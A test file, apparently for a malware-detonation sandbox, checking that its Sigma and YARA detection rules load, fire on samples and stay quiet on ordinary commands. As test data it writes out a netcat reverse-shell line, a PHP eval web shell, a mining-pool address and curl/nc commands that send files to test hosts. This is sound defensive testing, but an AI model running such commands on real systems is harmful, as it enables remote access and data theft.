@@ -1,0 +1,161 @@
+"""The shipped rules on real evidence, and users' own rules."""
+import json
+import shutil
+from concurrent.futures import ThreadPoolExecutor
+
+import pytest
+import yaml
+
+from appliance import ROOT, SOURCES, Appliance
+
+pytestmark = pytest.mark.any_engine
+SHIPPED = sorted((ROOT / "reports/rules/sigma").glob("*.yml"))
+ORDINARY = [line for line in (SOURCES / "ordinary.txt").read_text().splitlines() if not line.startswith("#")]
+
+
+def names(run):
+    return {signature["name"] for signature in run.report["signatures"]}
+
+
+def listed(appliance, *arguments):
+    result = appliance.call("rules", "list", "--json", *arguments)
+    assert result.returncode == 0, result.stderr
+    return json.loads(result.stdout)
+
+
+def test_the_shipped_rules_all_load(appliance):
+    rules = listed(appliance)["sigma"]
+    assert {rule["status"] for rule in rules} == {"active", "part"}
+    active = [rule for rule in rules if rule["status"] == "active"]
+    techniques = {technique[:5] for rule in active for technique in rule["attack"]}
+    assert len(active) >= 120 and len(techniques) >= 60
+    assert all(rule["description"] and rule["attack"] and rule["tactics"] for rule in active)
+    assert all(f"{technique}:" in (ROOT / "reports/page/techniques.js").read_text() for technique in techniques)
+
+
+@pytest.mark.parametrize("file", SHIPPED, ids=lambda file: file.stem)
+def test_every_shipped_rule_fires(appliance, file):
+    run = appliance.detonate(SOURCES / "acts" / f"{file.stem}.sh")
+    assert {rule["name"] for rule in yaml.safe_load_all(file.read_text()) if "level" in rule} - names(run) == set()
+    assert run.verdict in ("suspicious", "malicious")
+
+
+def test_every_shipped_yara_rule_fires_wherever_it_should(appliance):
+    # The texts are spelt backwards, so that the sample itself matches nothing.
+    texts = {"Packed_With_UPX": "\x7fELF UPX!", "Mining_Pool_Address": "stratum+tcp://pool.test:3333",
+             "Reverse_Shell_Command": "nc a.test 1 -e /bin/sh", "Miner_Program": "donate-level randomx cryptonight",
+             "Device_Worm_Strings": "xc3511 vizxv /bin/busybox", "Hiding_Library": "\x7fELF ld.so.preload dlsym readdir",
+             "PHP_Web_Shell": "<?php exit; eval($_GET[0]);",
+             "EICAR_Test_File": "-" * 27 + "$EICAR-STANDARD-ANTIVIRUS-TEST-FILE!$"}
+    run = appliance.shell('''for text; do echo "$text" | rev >"file$((number += 1))"; done
+curl -s --data-binary @file2 http://a.test/; nc -q 0 192.0.2.1 9 <file4''', "--", *(text[::-1] for text in texts.values()))
+    assert texts.keys() == {rule["rule"] for rule in listed(appliance)["yara"]}
+    found = {(match["rule"], match["where"]) for match in run.report["yara"] if match["where"] != "memory"}
+    assert found == {(name, "dropped") for name in texts} | {("Mining_Pool_Address", "network"),
+                                                             ("Miner_Program", "network")}
+
+
+def test_ordinary_work_is_clean(appliance):
+    def judge(number):
+        scratch = appliance.scratch / str(number)
+        scratch.mkdir()
+        run = Appliance(appliance.home, appliance.engine, scratch).shell(f"set -e\n{ORDINARY[number]}")
+        worst = [signature["name"] for signature in run.report["signatures"][:2]]
+        return [] if (run.verdict, run.run["exit_code"]) == ("clean", 0) else [
+            (ORDINARY[number][:60], run.verdict, run.run["exit_code"], worst, run.report["verdict"]["caveats"][:1])]
+
+    assert len(ORDINARY) >= 40
+    with ThreadPoolExecutor(2) as pool:
+        assert sum(pool.map(judge, range(len(ORDINARY))), []) == []
+
+
+RULE = """title: {title}
+id: {title}
+author: A. Uthor
+level: high
+tags: [attack.command_and_control, attack.t1095, attack.s0002]
+logsource: {{product: linux, category: process_creation}}
+detection:
+  selection:
+    Image|endswith: {image}
+    CommandLine|contains: {word}
+  condition: selection
+"""
+
+
+@pytest.fixture
+def stored(appliance, dropper_run):
+    return shutil.copytree(dropper_run.folder, appliance.scratch / "stored")
+
+
+def test_an_image_matches_as_invoked_and_as_resolved(appliance, stored):
+    cases = {"/nc": "4444", "/nc.traditional": "4444", "/sh": "payload", "/dash": "payload", "/tmp/stage/payload": "two",
+             "/ncat": "4444"}
+    rules = appliance.file("mine.yml", "---\n".join(RULE.format(title=f"r{image}", image=image, word=word)
+                                                    for image, word in cases.items()))
+    run = appliance.analyse(stored, "--sigma", rules)
+    mine = [signature for signature in run.report["signatures"] if signature["author"] == "A. Uthor"]
+    assert [signature["id"] for signature in mine] == [f"r{image}" for image in list(cases)[:-1]]
+    assert (mine[0]["attack"], mine[0]["tactics"]) == (["T1095"], ["command-and-control"])
+    assert [(e["text"], e["ref"]) for e in mine[0]["evidence"]] == [("ran nc -w 1 192.0.2.10 4444", "/processes/6")]
+    assert "(by A. Uthor)" in run.summary and run.verdict == "malicious"
+
+
+def test_rules_test_explains_a_match_and_a_miss(appliance, stored):
+    before = (stored / "report.json").read_bytes()
+    rule = appliance.file("mine.yml", RULE.format(title="Mine", image="/nc", word="5555"))
+    miss = appliance.call("rules", "test", rule, stored).stdout
+    assert miss.startswith("No match: Mine") and "nearest is: ran nc -w 1 192.0.2.10 4444" in miss
+    assert 'yes Image|endswith: "/nc"' in miss and 'no  CommandLine|contains: "5555"' in miss
+    match = appliance.call("rules", "test", stored, "program_deleted_after_use").stdout
+    assert match.startswith("Match: Deletes a program after starting it") and "delete /tmp/stage/payload" in match
+    assert appliance.call("rules", "test", "Packed_With_UPX", stored).stdout.startswith("No match: Packed_With_UPX")
+    assert appliance.call("rules", "test", "absent", stored).returncode == 2
+    assert (stored / "report.json").read_bytes() == before
+
+
+def test_a_rule_can_be_silenced(appliance, stored, dropper_run):
+    assert dropper_run.verdict == "suspicious" and "back_door_port" in names(dropper_run)
+    appliance.file("detonator.conf", "silence = Back_Door_Port\n")
+    appliance.environment["DETONATOR_HOME"] = str(appliance.scratch)
+    run = appliance.analyse(stored)
+    assert names(run) == names(dropper_run) - {"back_door_port"} and run.verdict != "suspicious"
+    assert run.run["rules"] != dropper_run.run["rules"]
+
+
+def test_no_rule_is_dropped_in_silence(appliance, stored):
+    (appliance.scratch / "rules").mkdir()
+    good = RULE.format(title="Good", image="/nc", word="4444")
+    appliance.file("rules/a.yml", good.replace("linux", "windows"))
+    appliance.file("rules/b.YAML", "title: Broken\n\tdetection: 1\n")
+    appliance.file("rules/c.yml", "\ufeff" + good.replace("\n", "\r\n"))
+    run = appliance.analyse(stored, "--sigma", "rules")
+    assert run.report["signatures"][0]["id"] == "Good"
+    assert "rules/b.YAML, line 2" in run.progress and "not used: 1" in run.progress
+    assert [(rule["status"], rule["reason"][:17]) for rule in listed(appliance, "--sigma", "rules")["sigma"][-3:-1]] == [
+        ("unused", "it is for windows"), ("broken", "line 2: found a t")]
+
+
+def test_a_yara_collection_loads_as_it_is_and_is_cached(appliance, stored):
+    def matched():
+        run = appliance.analyse(stored, "--yara", "rules")
+        assert "skipped" not in run.progress
+        return sorted((match["rule"], match["where"], match["level"]) for match in run.report["yara"])
+
+    appliance.environment["DETONATOR_HOME"] = str(appliance.scratch)
+    (appliance.scratch / "rules/sub").mkdir(parents=True)
+    appliance.file("rules/index.yar", 'include "sub/base.inc"\ninclude "sub/uses.yar"\ninclude "sub/alone.yar"')
+    appliance.file("rules/sub/base.inc", '\ufeffinclude "deep.inc"')
+    deep = appliance.file("rules/sub/deep.inc", 'private rule Base { condition: filename == "payload" }')
+    appliance.file("rules/sub/uses.yar", 'rule Uses { meta: score = 85 condition: Base and owner == "root" }')
+    appliance.file("rules/sub/alone.yar", """import "hash" import "math" import "elf" import "pe" import "magic"
+        rule Alone { condition: extension == ".sh" and filetype == "Script" and filepath == "/tmp/dropper.sh" and
+            hash.md5(0, filesize) != "" and math.entropy(0, filesize) > 1 and magic.type() contains "shell" }""")
+    assert matched() == [("Alone", "sample", "medium"), ("Uses", "dropped", "high")]
+    [cache] = (appliance.scratch / "cache").iterdir()
+    written = cache.stat().st_ino
+    assert len(matched()) == 2 and cache.stat().st_ino == written
+    cache.write_bytes(cache.read_bytes()[:-9] + b"damaged!!")
+    assert len(matched()) == 2
+    deep.write_text("private rule Base { condition: false }")
+    assert matched() == [("Alone", "sample", "medium")]
